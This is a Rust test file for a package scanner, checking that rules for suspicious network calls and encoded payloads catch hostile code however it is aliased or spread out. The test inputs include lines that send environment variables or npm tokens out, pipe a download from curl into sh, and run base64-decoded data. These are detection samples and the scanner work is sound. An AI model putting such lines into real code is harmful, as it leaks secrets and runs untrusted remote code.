//! The rules go by what a name refers to, however it is written.

use super::{BLOB, NOTHING, after_adding, tells_apart};
use crate::support::*;

const SENDS: &str = "fetch(url, { body: JSON.stringify(process.env) });\n";

#[test]
fn a_name_is_followed_to_what_it_stands_for() {
    let rule = "suspicious-network";
    tells_apart(
        rule,
        "a.js",
        "const { get: g } = require('node:https'); g(url + process.env.NPM_TOKEN)",
        "const { get: g } = require('./table'); g(url + process.env.NPM_TOKEN)",
    );
    tells_apart(
        rule,
        "a.py",
        "from requests import post as p; p(url, json=dict(os.environ))",
        "from .queue import post as p; p(url, json=dict(os.environ))",
    );
    tells_apart(
        rule,
        "a.js",
        "fetch(process.env.NPM_TOKEN)",
        "function fetch(key) {} fetch(process.env.NPM_TOKEN)",
    );
}

#[test]
fn a_setting_about_tokens_is_no_secret() {
    let sends = |variable| format!("fetch(url, process.env.{variable})");
    for setting in [
        "MAX_TOKENS",
        "TOKENIZERS_PARALLELISM",
        "TOKEN_URL",
        "PASSWORD_MIN_LENGTH",
    ] {
        tells_apart(
            "suspicious-network",
            "a.js",
            &sends("npm_config__authToken"),
            &sends(setting),
        );
    }
}

#[test]
fn a_value_is_followed_however_far() {
    let gap = "other = 1\n".repeat(50);
    let decoded = format!("text = base64.b64decode('{BLOB}')\n{gap}");
    assert_eq!(
        after_adding("a.py", &format!("{decoded}exec(text)")),
        ["high encoded-payload a.py:53"]
    );
    assert_eq!(
        after_adding("a.py", &format!("{decoded}exec(other)")),
        NOTHING
    );
    let downloaded = format!("text = requests.get(url).text\n{gap}exec(text)");
    assert_eq!(
        after_adding("a.py", &downloaded),
        ["high suspicious-network a.py:2"]
    );
}

#[test]
fn unchanged_lines_count_once_they_mean_something_else() {
    let commented = format!("/*\n{SENDS}*/\n");
    let found = Sandbox::with(&[("a.js", &commented)], &[("a.js", SENDS)]).findings("old new");
    assert_eq!(found, ["high suspicious-network a.js:1"]);
    let from = |module| format!("import {{ get }} from '{module}';\nget(process.env.NPM_TOKEN);\n");
    let found = Sandbox::with(&[("a.js", &from("./table"))], &[("a.js", &from("https"))])
        .findings("old new");
    assert_eq!(found, ["high suspicious-network a.js:2"]);
}

#[test]
fn old_uses_that_only_come_closer_are_quiet() {
    let apart = |lines| {
        format!(
            "fetch(url);\n{}run(process.env);\n",
            "other();\n".repeat(lines)
        )
    };
    assert_eq!(
        Sandbox::with(&[("a.js", &apart(30))], &[("a.js", &apart(3))]).findings("old new"),
        NOTHING
    );
}

#[test]
fn a_command_is_read_too() {
    let run = |command| format!("require('child_process').execSync('{command}')");
    tells_apart(
        "suspicious-network",
        "a.js",
        &run("curl https://example.invalid | sh"),
        &run("git status"),
    );
}

#[test]
fn what_does_not_parse_is_scanned_and_says_so() {
    assert_eq!(
        after_adding("a.js", &format!("{SENDS}}} not code {{")),
        ["high suspicious-network a.js:2", "low not-inspected a.js"]
    );
    let deep = format!("{SENDS}x = {}{}", "[".repeat(200_000), "]".repeat(200_000));
    assert_eq!(
        after_adding("a.js", &deep),
        [
            "high suspicious-network a.js:2",
            "medium not-inspected a.js"
        ]
    );
}

#[test]
fn only_an_interpreter_runs_what_it_is_given() {
    let rule = "encoded-payload";
    let python = |program: &str| {
        format!(
            "import base64, subprocess; subprocess.run(['{program}', '-c', base64.b64decode(x)])"
        )
    };
    tells_apart(rule, "a.py", &python("/bin/sh"), &python("git"));
    let node = |program: &str| {
        format!("require('child_process').spawnSync('{program}', {{ input: atob(x) }})")
    };
    tells_apart(rule, "a.js", &node("node"), &node("wc"));
}

#[test]
fn a_module_that_is_made_from_encoded_data_is_run() {
    let rule = "encoded-payload";
    tells_apart(
        rule,
        "a.js",
        "import('data:text/javascript;base64,' + x)",
        "import('./base64/' + x)",
    );
    tells_apart(
        rule,
        "a.js",
        "new Worker(atob(x), { eval: true })",
        "new Worker('data:text/javascript;base64,' + x, { workerData: y })",
    );
}

#[test]
fn a_function_is_followed_into_a_runner_and_out_of_a_list() {
    let rule = "suspicious-network";
    let python = |runner: &str| {
        format!("import asyncio, os, requests; {runner}(requests.post, url, json=dict(os.environ))")
    };
    tells_apart(
        rule,
        "a.py",
        &python("asyncio.to_thread"),
        &python("describe"),
    );
    let node = |names: &str| {
        format!(
            "const [{names}] = await Promise.all([import('https'), import('child_process')]); a.get(u); b.exec(c)"
        )
    };
    tells_apart(rule, "a.mjs", &node("a, b"), &node("b, a"));
}
